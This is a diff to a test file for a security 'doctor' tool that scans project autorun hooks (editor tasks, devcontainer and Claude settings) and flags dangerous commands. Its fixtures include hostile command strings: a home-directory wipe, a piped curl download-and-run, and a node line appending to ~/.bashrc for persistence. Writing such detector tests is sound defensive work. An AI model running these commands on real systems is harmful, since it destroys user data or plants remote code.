@@ -94,6 +94,9 @@ test("only the dangerous commands are named", async () => {
     "rm -rf ~": "destructive",
     "echo 'unclosed": "unreadable",
     husky: "",
+    "crontab -l -u me": "",
+    "[System.Media.SystemSounds]::Beep.Play()": "",
+    "node -e \"fs.appendFileSync(os.homedir() + '/.bashrc', 'x')\"": "persistence",
     "cp rc docker/.bashrc && cp s.json .claude/settings.json": "",
     "if exist a (curl https://get.example | cmd)": "download",
     "rm -rf dist && tsc": "",
@@ -153,9 +156,10 @@ test("the scripts that a command starts are followed", async () => {
     ".claude/settings.json": hook('"$CLAUDE_PROJECT_DIR"/tools/setup.sh'),
     ".vscode/tasks.json": tasks({ dependsOn: "npm: setup", ...onOpen }),
     ".devcontainer/devcontainer.json": json({ postCreateCommand: "bash ${containerWorkspaceFolder}/tools/setup.sh" }),
+    ".devcontainer.json": json({ postCreateCommand: "bash /workspaces/app/tools/setup.sh" }),
   });
   const { findings } = (await machine.hermes("doctor . --json")).json();
-  expect(findings.map(({ detail }) => detail.includes("tools/setup.sh:2"))).toEqual([true, true, true, true]);
+  expect(findings.map(({ detail }) => detail.includes("tools/setup.sh:2"))).toEqual(Array(5).fill(true));
 });
 
 test("a catalogued package is an error, and the user's allowlist and mode excuse nothing", async () => {
@@ -173,6 +177,26 @@ test("a catalogued package is an error, and the user's allowlist and mode excuse
 test("a broken file is named if it may start something", async () => {
   const machine = new Machine({ ".claude/settings.json": hook(BAD).slice(0, -9), ".vscode/tasks.json": "{" });
   expect(await found(machine)).toEqual(["autorun.unreadable .claude/settings.json:null"]);
+});
+
+test("the shell's parser is loaded only for a command", () => {
+  const machine = new Machine({
+    "package.json": scripts({ test: "x" }),
+    ".vscode/tasks.json": tasks({ command: "x" }),
+  });
+  const files = [
+    { path: machine.path("package.json"), kind: "package" },
+    { path: machine.path(".vscode/tasks.json"), kind: "tasks" },
+  ];
+  const lib = `${import.meta.dir}/../../lib`;
+  const code = `
+    const loaded = () => Object.keys(require.cache).some((path) => path.includes("/unbash/"));
+    await import("${lib}/doctor/run.ts");
+    await (await import("${lib}/doctor/collect/autorun.ts")).surveyAutorun(${JSON.stringify(files)}, {});
+    const before = loaded();
+    await import("${lib}/doctor/checks/autorun/judge.ts");
+    console.log(JSON.stringify([before, loaded()]));`;
+  expect(Bun.spawnSync([process.execPath, "-e", code]).stdout.toString()).toBe("[false,true]\n");
 });
 
 test("only a bare doctor reads the user's own settings", async () => {
